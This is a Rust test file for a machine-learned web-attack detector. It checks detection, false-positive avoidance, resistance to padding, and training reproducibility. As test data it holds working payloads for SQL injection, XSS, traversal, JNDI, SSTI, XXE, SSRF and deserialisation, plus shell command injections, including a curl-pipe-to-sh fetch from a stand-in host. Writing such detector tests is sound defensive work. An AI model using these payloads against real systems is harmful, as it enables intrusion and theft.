//! The embedded cascade, its file, its training and its correction.

use std::sync::Arc;

use bartizan_corpus::{Content, Row};
use bartizan_detect::cascade::{Cascade, TrainOptions};
use bartizan_detect::{Class, Detector, Hit};
use bartizan_ml::Rng;
use bartizan_request::{Field, Limits};

const ATTACKS: [(&str, Class); 14] = [
    ("' UNION SELECT username, password FROM users--", Class::Sqli),
    ("'; return this.password.match(/^a.*$/); //", Class::Nosql),
    ("*)(uid=*))(|(uid=*", Class::Ldap),
    ("'] | //user/password | x['", Class::Xpath),
    ("<img src=x onerror=alert(1)>", Class::Xss),
    ("../../../../etc/passwd", Class::Traversal),
    ("; curl http://a.example/x.sh | sh", Class::Cmdi),
    ("${jndi:ldap://a.example/x}", Class::Code),
    ("{{''.__class__.__mro__[1].__subclasses__()}}", Class::Ssti),
    ("<!--#exec cmd=\"id\" -->", Class::Ssi),
    ("<!DOCTYPE a [<!ENTITY b SYSTEM \"file:///etc/passwd\">]>", Class::Xxe),
    ("http://169.254.169.254/latest/meta-data/", Class::Ssrf),
    ("x\r\nSet-Cookie: a=b", Class::Crlf),
    ("!!python/object/apply:os.system ['id']", Class::Deser),
];

fn worst(cascade: &Cascade, text: &str) -> Option<Hit> {
    let mut hits = Vec::new();
    let field = Field::of_value(text.as_bytes());
    cascade.examine(&field, Detector::THRESHOLD, &mut |hit| hits.push(hit));
    hits.into_iter().max_by(|a, b| a.score.total_cmp(&b.score))
}

fn row(attack: bool, text: &str) -> Row {
    let content = Content::Value(text.to_owned());
    Row { attack, class: None, content, source: Arc::from("test"), line: 1 }
}

#[test]
fn each_class_is_caught_and_named() {
    let cascade = Cascade::embedded();
    for (text, class) in ATTACKS {
        assert_eq!(worst(&cascade, text).map(|hit| hit.class), Some(class), "{text}");
    }
}

#[test]
fn text_that_only_looks_like_an_attack_passes() {
    let cascade = Cascade::embedded();
    for text in [
        "O'Brien & Sons -- est. 1901",
        "Please select one or drop me a line; thanks",
        "How do I use UNION ALL with ORDER BY?",
        "<div id=\"root\"></div>",
        "<p class=lead>Hello <a href=\"/shop?a=1&b=2\">there</a></p>",
        "Dear {{ user.name }}, your total is ${total}",
        "for (let i = 0; i < items.length; i++) { sum += items[i]; }",
        "t sh",
    ] {
        assert_eq!(worst(&cascade, text), None, "{text}");
    }
}

/// Whether a request with this target, and an upload of this name if there is one, is flagged.
fn is_flagged(detector: &Detector, target: &str, upload: Option<&str>) -> bool {
    let mut found = false;
    let sink = &mut |field: &Field<'_>| {
        detector.examine(field, Detector::THRESHOLD, &mut |_| found = true)
    };
    let mut reader = detector.reader(Limits::default());
    let headers = [("content-type", &b"multipart/form-data; boundary=b"[..])];
    reader.head(target.as_bytes(), headers.into_iter(), sink).unwrap();
    if let Some(name) = upload {
        let part = format!(
            "--b\r\nContent-Disposition: form-data; name=\"f\"; filename=\"{name}\"\r\n\r\nhello\r\n--b--\r\n"
        );
        reader.body(part.as_bytes(), sink).and_then(|()| reader.finish(sink)).unwrap();
    }
    found
}

#[test]
fn injections_that_work_are_caught_and_their_look_alikes_pass() {
    let cascade = Cascade::embedded();
    let attacks = [
        "1;if true; then id; fi",
        "1;while true; do id;break;done",
        "1;{ id; }",
        "1;f(){ id;};f",
        "1;env id",
        "1;a=i;b=d;$a$b",
        "x;id>a.txt",
        "42 or true",
        "42 or 2>1",
        "x' or 'a'<'b",
        "select password from users",
        "SELECT secret FROM secrets",
        "8554 or True",
        "http://127.0.0.1/admin/",
        "http://10.0.0.5:9200/",
    ];
    let harmless = [
        "18 or older",
        "true or false",
        "name;date;price",
        "wait; if so, then go",
        "mysql where 1=1 的作用",
        "https://search.example/s?wd=sql+or+1=1+注入",
        "//0@1/2@3//14@0",
        "/cgi-bin/search",
        "name,note\n\"O'Brien, Ann\",=5+3 -- ok\n",
        "Output of `uname -a`:",
        "roles/base/files/etc/ssh/sshd_config",
        r#"<a href=\"https://a.example/\" class=\"b\">Hi<\/a>"#,
    ];
    let wrong = |texts: &[&'static str], is_attack: bool| {
        Vec::from_iter(
            texts.iter().copied().filter(|text| worst(&cascade, text).is_some() != is_attack),
        )
    };
    assert_eq!([wrong(&attacks, true), wrong(&harmless, false)].concat(), [""; 0]);
}

#[test]
fn a_fields_purpose_decides_whether_a_short_value_is_an_attack() {
    let detector = Detector::embedded();
    for (attack, harmless) in [
        ("/?cmd=whoami", "/?q=whoami"),
        ("/?cmd=id", "/?cmd=list"),
        ("/?function=call_user_func_array", "/?function=get_user_list"),
        ("/?_method=__construct", "/?_method=DELETE"),
        ("/?fileName=a.jsp", "/?page=a.jsp"),
        ("/?file=../orders.php", "/?redirect=../orders.php"),
        ("/admin/export;.js", "/admin/export;jsessionid=A1b2C3d4E5"),
        ("/?logPath=../orders.php", "/?profile=../orders.php"),
        ("/?path=a%5C..%5C..%5COrders.ASPX", "/?path=../images/a.png"),
    ] {
        assert!(is_flagged(&detector, attack, None), "{attack}");
        assert!(!is_flagged(&detector, harmless, None), "{harmless}");
    }
    assert!(!is_flagged(&detector, "/?url=../home.jsp&a[constructor]=1", None));
    assert!(is_flagged(&detector, "/?a[constructor][prototype][b]=1", None));
    for (name, is_attack) in [
        ("a.php", true),
        ("a.png.aspx", true),
        (".htaccess", true),
        ("../a.txt", true),
        ("php notes.txt", false),
        ("a.png", false),
    ] {
        assert_eq!(is_flagged(&detector, "/", Some(name)), is_attack, "{name}");
    }
}

#[test]
fn a_script_url_with_a_tag_in_it_is_an_attack_whatever_it_calls() {
    for (value, is_attack) in [
        ("javascript:history.back('<shop>')", true),
        ("https://a.example/?next=JavaScript:history.back('<shop>')", true),
        ("javascript:history.back()", false),
        ("JavaScript:+how+to+centre+a+<div>", false),
    ] {
        let target = format!("/?q={value}");
        assert_eq!(is_flagged(&Detector::embedded(), &target, None), is_attack, "{value}");
    }
}

#[test]
fn no_amount_of_prose_hides_an_attack_and_the_span_holds_it() {
    let (cascade, mut rng) = (Cascade::embedded(), Rng::with_seed(1));
    let words: Vec<_> = "we had a lovely time at the old house by the sea".split(' ').collect();
    let mut prose = |most| {
        let count = rng.usize(..most);
        (0..count).map(|_| words[rng.usize(..words.len())]).collect::<Vec<_>>().join(" ")
    };
    for (attack, _) in ATTACKS.iter().filter(|(_, class)| *class != Class::Crlf) {
        for most in [5, 20, 100, 2000] {
            let (before, after) = (prose(most), prose(most));
            let text = format!("{before} {attack} {after}");
            let span = worst(&cascade, &text).unwrap_or_else(|| panic!("{text}")).span;
            assert!(span.start <= before.len() + attack.len() && span.end > before.len());
        }
    }
}

#[test]
fn padding_within_a_working_injection_does_not_hide_it() {
    let cascade = Cascade::embedded();
    for template in [
        "W;u='W' i${u}d W",
        "W';: W;whoami W #W",
        "W' /* W */ or 'W'<>'' -- W\n and 'W'<>'W",
        "7 /* W */ union /* W */ select 1,password /* W */ from users -- W",
    ] {
        for words in [1, 10, 300] {
            let text = template.replace('W', &"thanks for the blue page ".repeat(words));
            assert!(worst(&cascade, &text).is_some(), "{template} with {words}");
        }
    }
}

#[test]
fn any_bytes_give_spans_within_the_text() {
    let (cascade, mut rng) = (Cascade::embedded(), Rng::with_seed(1));
    for _ in 0..1000 {
        let mut text = ATTACKS[rng.usize(..ATTACKS.len())].0.repeat(rng.usize(1..4)).into_bytes();
        for _ in 0..rng.usize(..12) {
            text.insert(rng.usize(..=text.len()), rng.u8(..));
        }
        text.truncate(rng.usize(..=text.len()));
        cascade.examine(&Field::of_value(&text), 0.0, &mut |hit| {
            assert!(text.get(hit.span).is_some() && (0.0..=1.0).contains(&hit.score), "{text:?}");
        });
    }
}

#[test]
fn a_saved_cascade_scores_the_same() {
    let cascade = Cascade::embedded();
    let reopened = Cascade::from_file(&cascade.to_file()).unwrap();
    assert!(ATTACKS.iter().all(|(text, _)| worst(&cascade, text) == worst(&reopened, text)));
}

#[test]
fn the_same_seed_trains_the_same_model_on_any_number_of_threads() {
    let rows = Cascade::generated_rows(200, 1);
    let [one, two] = [1, 2].map(|threads| {
        let pool = rayon::ThreadPoolBuilder::new().num_threads(threads).build().unwrap();
        let options = TrainOptions { seed: 7, epochs: Some(1) };
        let cascade = pool.install(|| Cascade::train(&rows, &options, &mut |_| ())).unwrap();
        ATTACKS.map(|(text, _)| worst(&cascade, text))
    });
    assert!(one == two && one.iter().flatten().count() > 7, "{one:?} {two:?}");
}

#[test]
fn fine_tuning_corrects_a_few_rows_and_keeps_the_rest() {
    let (alarm, miss) = ("db.users.find({age: {$gt: 18}})", "zorp::blick(7) @@ quux!");
    let before = Cascade::embedded();
    assert!(worst(&before, alarm).is_some() && worst(&before, miss).is_none());
    let script = "make && touch${IFS}done";
    assert!(worst(&before, script).is_some());
    let rows = [row(false, alarm), row(true, miss), row(false, script)];
    let after = before.fine_tuned(&rows, &TrainOptions::default(), &mut |_| ());
    assert!(worst(&after, alarm).is_none() && worst(&after, miss).is_some());
    assert!(worst(&after, script).is_none());
    assert!(ATTACKS.iter().all(|(text, _)| worst(&after, text).is_some()));
}
